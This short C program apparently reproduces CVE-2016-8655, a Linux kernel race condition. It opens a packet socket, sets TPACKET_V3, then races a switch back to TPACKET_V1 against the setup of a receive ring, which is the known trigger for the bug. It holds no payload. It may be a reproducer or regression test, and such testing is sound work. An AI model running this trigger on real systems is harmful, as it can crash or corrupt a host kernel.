// CVE-2016-8655: a packet socket changes its version while its ring is being set up.
#include "two_calls.h"

#include <linux/if_packet.h>
#include <sys/socket.h>

static void set_version(int version) {
    setsockopt(file, SOL_PACKET, PACKET_VERSION, &version, sizeof version);
}

static void go_back_a_version(void) { set_version(TPACKET_V1); }

static void set_ring(void) {
    struct tpacket_req3 ring = {4096, 1, 4096, 1, .tp_retire_blk_tov = 100};
    setsockopt(file, SOL_PACKET, PACKET_RX_RING, &ring, sizeof ring);
}

int main(void) {
    MUST(file = socket(AF_PACKET, SOCK_DGRAM, 0));
    set_version(TPACKET_V3);
    run_both(go_back_a_version, set_ring);
    return close(file);
}
